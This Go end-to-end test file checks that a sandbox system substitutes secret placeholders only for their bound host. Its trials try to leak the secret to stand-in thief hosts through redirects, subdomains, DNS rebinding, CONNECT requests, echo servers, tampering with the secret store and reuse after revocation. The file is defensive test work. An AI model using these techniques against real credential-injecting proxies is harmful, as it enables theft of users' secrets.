package e2e

import (
	"bytes"
	"cmp"
	"compress/gzip"
	"encoding/base64"
	"encoding/json"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httputil"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/kilnvm/kiln/api"
)

// With the guards off, the secret is bound to the thief's hosts too, and is not revoked.
var secretFamily = family{"secrets", secretTrials, []string{"another host", "a subdomain", "a redirect", "a fork, to", "a sandbox after revocation"}}

const boundSite, thiefSite, impostorSite = "203.0.113.30", "203.0.113.31", "203.0.113.32"

// A heist is a guest that wants the value behind its placeholder, and servers to help it.
type heist struct {
	*arena
	*traps
	guest              box
	value, placeholder string
	// used counts the requests that brought the value where it may go.
	used atomic.Int32
}

func secretTrials(t *testing.T, a *arena, guarded bool) []trial {
	h := &heist{arena: a, traps: newTraps(t, a.world), value: madeUpToken() + `/"+`}
	hosts := []string{"api.test"}
	if !guarded {
		hosts = append(hosts, "thief.test", "*.api.test")
	}
	h.placeholder = must(a.SetSecret(t.Context(), "LOOT", api.SecretRequest{Value: h.value, Hosts: hosts}))(t).Placeholder
	for name, address := range map[string]string{"api.test": boundSite, "second.test": boundSite, "sub.api.test": thiefSite, "thief.test": thiefSite, "api.test.thief.test": thiefSite} {
		a.resolve(name, address)
	}
	a.serveSite(t, boundSite, a.authority, h.serve(true))
	a.serveSite(t, thiefSite, a.authority, h.serve(false))
	a.serveSite(t, impostorSite, newSiteAuthority(t, "api.test"), h.serve(false))
	h.guest, _ = a.probed(t, api.CreateRequest{Secrets: []api.SecretBinding{{Secret: "LOOT"}}})

	bearer := "Authorization: Bearer " + h.placeholder
	basic := "Authorization: Basic " + base64.StdEncoding.EncodeToString([]byte("me:"+h.placeholder))
	call := func(b box, host, text string) string { return say(secured(b.reach(host+":443"), host), text) }
	steal := func(name string, act func(b box) (received string)) trial {
		return trial{name, func(t *testing.T) string {
			received := act(h.guest.in(t))
			return cmp.Or(h.effect(), effectIf(h.shows(received), "the guest received the value: %s", received))
		}}
	}
	to := func(name, host, text string) trial {
		return steal(name, func(b box) string { return call(b, host, text) })
	}
	echo := func(name, path, login string) trial {
		return steal("an echo "+name, func(b box) string {
			before := h.used.Load()
			received := fetchText(secured(b.reach("api.test:443"), "api.test"), "api.test", path, login)
			equal(b.t, "the requests that brought the server the value", h.used.Load()-before, 1)
			return received
		})
	}
	unused := func(name string, prepare func(b box) box) trial {
		return steal(name, func(b box) string {
			b, before := prepare(b), h.used.Load()
			received := call(b, "api.test", get("/", "api.test", bearer))
			if wantText(b.t, received, "200 OK"); h.used.Load() != before {
				h.note("the server got the value")
			}
			return received
		})
	}
	var child box
	return []trial{
		to("another host", "thief.test", get("/", "thief.test", bearer)),
		to("another host, by Basic credentials", "thief.test", get("/", "thief.test", basic)),
		to("a site at the bound host's address", "second.test", get("/", "second.test", bearer)),
		to("a subdomain of the bound host", "sub.api.test", get("/", "sub.api.test", bearer)),
		to("a name that starts with the bound host's", "api.test.thief.test", get("/", "api.test.thief.test", bearer)),
		to("the bound Host, sent to the thief", "thief.test", get("/", "api.test", bearer)),
		to("the thief's Host, sent to the bound host", "api.test", get("/", "thief.test", bearer)),
		to("the thief in an absolute target", "api.test", get("https://thief.test/", "api.test", bearer)),
		to("CONNECT to the thief", "api.test", "CONNECT thief.test:443 HTTP/1.1\nHost: api.test\nConnection: close\n"+bearer+"\n\n"),
		to("the placeholder in a URL", "api.test", get("/?q="+h.placeholder, "api.test")),
		to("the placeholder in another header", "api.test", get("/", "api.test", "User-Agent: "+h.placeholder)),
		to("the placeholder in a body", "api.test", get("/", "api.test", fmt.Sprint("Content-Length: ", len(h.placeholder)))+h.placeholder),
		steal("the bound host's hello, sent to the thief's address", func(b box) string {
			return say(secured(b.reach(thiefSite+":443"), "api.test"), get("/", "api.test", bearer))
		}),
		steal("the bound name, rebound to an impostor", func(b box) string {
			a.resolve("api.test", impostorSite)
			defer a.resolve("api.test", boundSite)
			return call(b, "api.test", get("/", "api.test", bearer))
		}),
		steal("plain HTTP", func(b box) string { return say(b.reach("api.test:80"), get("/", "api.test", bearer)) }),
		steal("a plain target inside TLS", func(b box) string { return call(b, "api.test", get("http://api.test/", "api.test", bearer)) }),
		steal("a redirect to the thief", func(b box) string {
			moved := call(b, "api.test", get("/redirect", "api.test", bearer))
			wantText(b.t, moved, "Location: https://thief.test/")
			return moved + call(b, "thief.test", get("/", "thief.test", bearer))
		}),
		echo("in the body", "/body", bearer),
		echo("in a header", "/header", bearer),
		echo("in a trailer", "/trailer", bearer),
		echo("a byte at a time", "/bytes", bearer),
		echo("under gzip", "/gzip", bearer),
		echo("as JSON", "/json", bearer),
		echo("as base64", "/base64", bearer),
		echo("of Basic credentials", "/body", basic),
		steal("the API's description of the secret", func(b box) string {
			return a.ask(b.t, a.key, http.MethodGet, "/v1/secrets/LOOT", "").body + a.ask(b.t, a.key, http.MethodGet, "/v1/sandboxes/"+b.ID, "").body
		}),
		steal("new hosts, set without the value", func(b box) string {
			_, _ = a.SetSecret(b.t.Context(), "LOOT", api.SecretRequest{Hosts: []string{"api.test", "thief.test"}})
			return call(b, "thief.test", get("/", "thief.test", bearer))
		}),
		steal("new hosts, written into the store", func(b box) string {
			path := filepath.Join(a.store, "tenants/default/secrets/values")
			write := func(content []byte) {
				check(b.t, os.WriteFile(path, content, 0o600))
				must(a.GetSecret(b.t.Context(), "LOOT"))(b.t) // has the node read it
			}
			genuine := must(os.ReadFile(path))(b.t)
			wantText(b.t, string(genuine), `"api.test"`)
			write(bytes.ReplaceAll(genuine, []byte(`"api.test"`), []byte(`"thief.test"`)))
			defer write(genuine)
			return call(b, "thief.test", get("/", "thief.test", bearer))
		}),
		steal("a header rule for the thief", func(b box) string {
			rules := []api.HeaderRule{{Host: "thief.test", Headers: map[string]string{"Authorization": "${secret:LOOT}"}}}
			_, _ = a.UpdateSandbox(b.t.Context(), b.ID, api.UpdateRequest{Access: api.Access{HeaderRules: rules}})
			return call(b, "thief.test", get("/", "thief.test"))
		}),
		unused("a sandbox with no binding", func(b box) box {
			unbound, _ := a.probed(b.t, api.CreateRequest{})
			return unbound
		}),
		steal("a fork, to the thief", func(b box) string {
			child = h.guest.fork(1)[0] // for as long as its parent
			return call(child.in(b.t), "thief.test", get("/", "thief.test", bearer))
		}),
		steal("a connection from before revocation", func(b box) string {
			conn, before := secured(b.reach("api.test:443"), "api.test"), h.used.Load()
			must(io.WriteString(conn, "GET / HTTP/1.1\r\nHost: api.test\r\n"+bearer+"\r\n\r\n"))(b.t)
			must(conn.Read(make([]byte, 1)))(b.t)
			check(b.t, a.DeleteSecret(b.t.Context(), "LOOT"))
			received := say(conn, get("/", "api.test", bearer))
			if used := h.used.Load() - before; used != 1 {
				h.note("the server got the value %d times, and not just before", used)
			}
			return received
		}),
		unused("a sandbox after revocation", func(b box) box { return b }),
		unused("a fork after revocation", func(b box) box {
			if child.ID == "" {
				b.t.Skip("needs the trials before it")
			}
			return child.in(b.t)
		}),
	}
}

// shows reports whether text holds the value, in a form that the servers here use.
func (h *heist) shows(text string) bool {
	word := strings.TrimSuffix(h.value, `/"+`)
	encode := func(prefix string) string {
		return base64.StdEncoding.EncodeToString([]byte(prefix + word))[:16]
	}
	return strings.Contains(text, word) || strings.Contains(text, encode("")) || strings.Contains(text, encode("me:"))
}

// serve notes the value wherever it must not arrive, and echoes the credential in the
// form that the path names.
func (h *heist) serve(bound bool) http.HandlerFunc {
	return func(w http.ResponseWriter, r *http.Request) {
		login := r.Header.Get("Authorization")
		if bound && r.TLS != nil && r.Host == "api.test" && h.shows(login) {
			h.used.Add(1)
			r.Header.Del("Authorization")
		}
		if rest, _ := httputil.DumpRequest(r, true); h.shows(string(rest)) {
			h.note("a server was sent %s", rest)
		}
		switch token := strings.TrimPrefix(login, "Bearer "); r.URL.Path {
		case "/redirect":
			http.Redirect(w, r, "https://thief.test/", http.StatusTemporaryRedirect)
		case "/body":
			fmt.Fprint(w, login)
		case "/header":
			w.Header().Set("Echo", login)
		case "/trailer":
			w.Header().Set("Trailer", "Echo")
			fmt.Fprint(w, "see below")
			w.Header().Set("Echo", login)
		case "/bytes":
			for _, c := range login {
				fmt.Fprintf(w, "%c", c)
				w.(http.Flusher).Flush()
			}
		case "/gzip":
			w.Header().Set("Content-Encoding", "gzip")
			z := gzip.NewWriter(w)
			fmt.Fprint(z, strings.Repeat(login, 10))
			_ = z.Close()
		case "/json":
			_ = json.NewEncoder(w).Encode(token)
		case "/base64":
			fmt.Fprint(w, base64.StdEncoding.EncodeToString([]byte(token)))
		}
	}
}

// fetchText makes a request on a connection, and returns the answer with its chunks
// joined and its compression undone.
func fetchText(conn net.Conn, host, path, header string) string {
	defer conn.Close()
	request, _ := http.NewRequest(http.MethodGet, "http://"+host+path, nil)
	name, value, _ := strings.Cut(header, ": ")
	request.Header.Set(name, value)
	response, err := (&http.Transport{Dial: func(_, _ string) (net.Conn, error) { return conn, nil }}).RoundTrip(request)
	if err != nil {
		return err.Error()
	}
	defer response.Body.Close()
	body, _ := io.ReadAll(response.Body)
	return fmt.Sprint(response.Header, string(body), response.Trailer)
}
